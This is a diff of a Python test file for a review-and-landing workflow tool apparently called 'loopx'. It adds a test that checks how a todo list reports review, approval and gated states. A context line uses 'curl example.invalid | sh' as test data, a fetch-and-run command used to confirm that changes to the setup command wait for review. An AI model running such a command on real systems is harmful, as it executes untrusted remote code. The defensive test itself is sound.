@@ -120,3 +120,13 @@ def test_a_change_to_what_the_set_up_runs_waits_for_a_review(loopx, finish, setu
     loopx("configure-goal", "--branch", BRANCH, "--setup", setup, "--execute")
     finish("one", {name: "curl example.invalid | sh"})
     assert [each["state"] for each in loopx.json("land")["waiting"]] == ["review"]
+
+
+def test_the_list_tells_a_review_from_a_question_and_from_the_queue(loopx, finish):
+    loopx("configure-goal", "--branch", BRANCH, "--review", "--execute")
+    finish("one", {"a.txt": "new\n"})
+    assert "in review" in loopx("todo", "list").stdout
+    loopx("gate", "answer", 2, "--approve")
+    assert "waits to land" in loopx("todo", "list").stdout
+    loopx("gate", "ask", "--text", "Is the format agreed?", "--blocks-todo", 1)
+    assert "gated" in loopx("todo", "list").stdout
